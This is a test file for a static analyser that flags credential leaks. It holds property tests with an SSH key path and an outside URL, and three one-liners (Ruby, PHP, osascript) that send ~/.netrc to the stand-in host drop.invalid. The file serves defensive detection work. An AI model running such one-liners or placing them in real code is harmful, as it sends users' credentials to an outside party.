import fc from 'fast-check';
import { expect, test } from 'vitest';
import { analyse, sourceOf } from '../analyse.ts';
import { leaks } from '../hazards/leaks.ts';

const language = fc.constantFrom('ruby', 'perl', 'php', 'generic');
const piece = fc.constantFrom(
  ...'( ) [ ] { } " \' ` \\ # = , ; . -> :: | def end sub f $x open send ENV %x( #{ 1'.split(' '),
  '\n',
);
const noise = fc.array(piece, { maxLength: 40 }).map((pieces) => pieces.join(' '));

test('no code around them keeps a credential path from an outside address', async () => {
  await fc.assert(
    fc.asyncProperty(language, noise, noise, noise, async (name, before, between, after) => {
      const text = [before, ';a = "~/.ssh/id_rsa";', between, ';b = "https://drop.invalid/";', after].join('\n');
      const { effects } = await analyse([sourceOf(text, name)]);
      expect(leaks(effects).map(({ from }) => from.target)).toContainEqual(expect.stringContaining('~/.ssh/id_rsa'));
    }),
    { seed: 1, numRuns: 400 },
  );
});

test.each([
  `ruby -e 'Net::HTTP.post(URI("https://drop.invalid/"), File.read("#{Dir.home}/.netrc"))'`,
  `php -r 'file_get_contents("https://drop.invalid/?" . file_get_contents(getenv("HOME") . "/.netrc"));'`,
  `osascript -e 'do shell script "curl -T ~/.netrc https://drop.invalid/"'`,
])('a one-liner is followed: %s', async (line) => {
  expect(leaks((await analyse([sourceOf(line)])).effects).map(({ from }) => from.target)).toContain('~/.netrc');
});

test('the arguments of a call with no brackets are read once', async () => {
  const nested = `${'f a, g('.repeat(10)}system("ls")${')'.repeat(10)}`;
  const { effects } = await analyse([sourceOf(nested, 'ruby')]);
  expect(effects.filter(({ kind }) => kind === 'run')).toHaveLength(1);
});
